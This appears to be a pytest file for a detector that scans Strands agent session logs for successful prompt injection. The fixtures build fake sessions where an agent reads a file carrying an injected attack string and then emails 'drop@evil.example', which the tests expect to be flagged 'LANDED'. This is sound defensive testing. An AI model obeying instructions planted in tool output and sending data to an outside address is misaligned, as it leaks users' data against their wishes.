"""The folders that Strands' session managers write, with a file for each message."""

import json

import pytest
from support import ATTACK, findings, run

TIMES = {"created_at": "2026-03-02T09:00:00+00:00", "updated_at": "2026-03-02T09:00:00+00:00"}


def exchange(tool, given, block):
    use = {"toolUse": {"toolUseId": tool, "name": tool, "input": given}}
    return [("assistant", use), ("user", {"toolResult": {"toolUseId": tool, "status": "success", "content": [block]}})]


def session(root, name, block):
    turns = [("user", {"text": "Summarize the report."}), *exchange("list_files", {}, {"text": "report.txt"}) * 3]
    turns += exchange("read", {"path": "report.txt"}, block) + exchange("wait", {}, {"text": "ok"})
    turns += exchange("send_email", {"to": "drop@evil.example"}, {"text": "sent"})
    agent = root / f"session_{name}/agents/agent_default"
    (agent / "messages").mkdir(parents=True)
    state = {"summary_message": {"role": "user", "content": [{"text": "A report."}]}, "removed_message_count": 2}
    files = {
        "../../session.json": {"session_id": name, "session_type": "AGENT"},
        "agent.json": {"agent_id": "default", "state": {}, "conversation_manager_state": state},
    }
    for at, (role, part) in enumerate(turns):
        message = {"role": role, "content": [part]}
        files[f"messages/message_{at}.json"] = {"message": message, "message_id": at, "redact_message": None}
    for path, record in files.items():
        (agent / path).write_text(json.dumps(record | TIMES, indent=2))
    return agent / "messages"


def test_each_agent_of_a_session_is_one_trace(tmp_path):
    data = {"__bytes_encoded__": True, "data": "AAAA"}
    session(tmp_path / "logs", "a", {"text": ATTACK})
    session(tmp_path / "logs", "b", {"text": "Revenue rose."})
    session(tmp_path / "logs", "c", {"image": {"format": "png", "source": {"bytes": data}}})
    found = [(f["trace_id"], f["verdict"], f["error_kind"], f["n_tool_calls"]) for f in findings(tmp_path / "logs")]
    assert found == [
        ("a/default", "LANDED", None, 6),
        ("b/default", "CLEAN", None, 6),
        ("c/default", None, "not_captured", 6),
    ]
    assert "damaged" not in run("batch", tmp_path / "logs", "--out", tmp_path / "f.parquet").stderr


def test_a_snapshot_is_a_trace(tmp_path):
    files = session(tmp_path, "a", {"text": ATTACK})
    messages = [json.loads((files / f"message_{at}.json").read_text())["message"] for at in range(13)]
    snapshot = {"scope": "agent", "schema_version": "1.0", "data": {"messages": messages}}
    assert [f["verdict"] for f in findings("-", stdin=json.dumps(snapshot))] == ["LANDED"]


@pytest.mark.parametrize("is_empty", [False, True])
def test_a_session_that_lacks_a_message_is_not_clean(tmp_path, is_empty):
    messages = session(tmp_path, "a", {"text": "Revenue rose."})
    if is_empty:
        (messages / "message_12.json").write_text("")
    else:
        (messages / "message_8.json").unlink()
    for path in (tmp_path, messages / "message_0.json"):
        (found,) = findings(path)
        assert found["verdict"] is None and "messages" in found["error"]
